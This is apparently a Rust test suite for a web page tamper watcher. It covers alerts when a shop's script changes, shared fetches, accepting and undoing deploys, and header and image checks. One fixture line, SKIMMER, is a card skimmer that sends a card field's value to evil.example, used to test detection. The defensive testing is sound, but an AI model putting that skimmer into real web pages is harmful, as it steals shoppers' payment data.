use bartizan_pages::State::{self, Ok as Good, Tampered};
use bartizan_watch::{PageUrl, Watcher};

use crate::rig::{Rig, SHOP, Site, answer};

const APP: &str = "start()";
const SKIMMER: &str = "start(); fetch('https://evil.example/', {body: card.value})";

async fn states(watcher: &Watcher, urls: &[PageUrl]) -> Vec<State> {
    let mut states = Vec::new();
    for url in urls {
        // A file is fetched again only in a later millisecond than the page's last check.
        tokio::time::sleep(std::time::Duration::from_millis(2)).await;
        states.push(watcher.check(url).await.unwrap().state);
    }
    states
}

fn pages<const N: usize>(rig: &Rig) -> [PageUrl; N] {
    rig.site.set("/app.js", &[answer("200 OK", APP)]);
    let html = format!("{SHOP}<script src=/app.js></script>");
    std::array::from_fn(|at| rig.site.set(&format!("/{at}"), &[answer("200 OK", &html)]))
}

#[tokio::test]
async fn a_changed_script_alerts_once_and_lasts_until_it_is_put_back() {
    let rig = Rig::new();
    // Pages share a fetch for half an interval.
    let (watcher, urls) = (rig.watcher("interval = '2ms'"), pages::<2>(&rig));
    for (status, script, state) in [
        ("200 OK", APP, Good),
        ("200 OK", SKIMMER, Tampered),
        ("200 OK", SKIMMER, Tampered),
        ("503 Unavailable", "", Tampered),
        ("200 OK", APP, Good),
        ("200 OK", SKIMMER, Tampered),
    ] {
        rig.site.set("/app.js", &[answer(status, script)]);
        assert_eq!(states(&watcher, &urls).await, [state; 2], "{status} {script}");
    }
    assert_eq!(rig.alerts().await, ["tampered", "recovered", "tampered"]);
    let report = rig.history.pages().await.unwrap().remove(0);
    assert_eq!(
        report.changes,
        ["changed script /app.js: names evil.example; sends data, reads forms or cookies"]
    );
}

#[tokio::test]
async fn a_deploy_is_one_alert_one_acceptance_and_one_undo() {
    let rig = Rig::new();
    let (watcher, urls) = (rig.watcher(""), pages::<4>(&rig));
    states(&watcher, &urls).await;
    let fetches =
        rig.site.requests.lock().unwrap().iter().filter(|(path, _)| path == "/app.js").count();
    assert_eq!(fetches, 1, "pages share a file's fetch");
    rig.site.set("/app.js", &[answer("200 OK", "start(); more()")]);
    assert_eq!(states(&watcher, &urls[..3]).await, [Tampered; 3]);
    let stored =
        async || Vec::from_iter(rig.history.pages().await.unwrap().iter().map(|page| page.state));
    let covered = rig.history.accept(&urls[1].to_string(), None).await.unwrap().others;
    assert!(!covered.is_empty() && covered.iter().all(|page| page.state == State::Ok));
    assert_eq!(stored().await, [Good; 4]);
    assert_eq!(states(&watcher, &urls).await, [Good; 4], "also the page that was checked late");
    assert!(rig.history.undo(&urls[1].to_string()).await.unwrap().others.len() >= covered.len());
    assert_eq!(stored().await, [Tampered; 4]);
    assert_eq!(states(&watcher, &urls).await, [Tampered; 4]);
    assert_eq!(rig.alerts().await, ["tampered"]);
}

#[tokio::test]
async fn headers_and_pictures_are_watched_but_no_other_host_is_asked() {
    let (rig, other) = (Rig::new(), Site::start());
    let html = format!("<img src=/logo.png>{SHOP}<script src={}></script>", other.show(APP));
    for (head, logo, changes) in [
        ("200 OK\r\nX-Frame-Options: DENY", "tea", None),
        ("200 OK", "tea", Some("removed header x-frame-options")),
        ("200 OK\r\nX-Frame-Options: DENY", "skull", Some("changed picture /logo.png")),
    ] {
        rig.site.set("/logo.png", &[answer("200 OK\r\nContent-Type: image/png", logo)]);
        let report =
            rig.watcher("").check(&rig.site.set("/", &[answer(head, &html)])).await.unwrap();
        assert_eq!(report.reason.as_deref(), changes);
    }
    assert!(other.requests.lock().unwrap().is_empty());
}
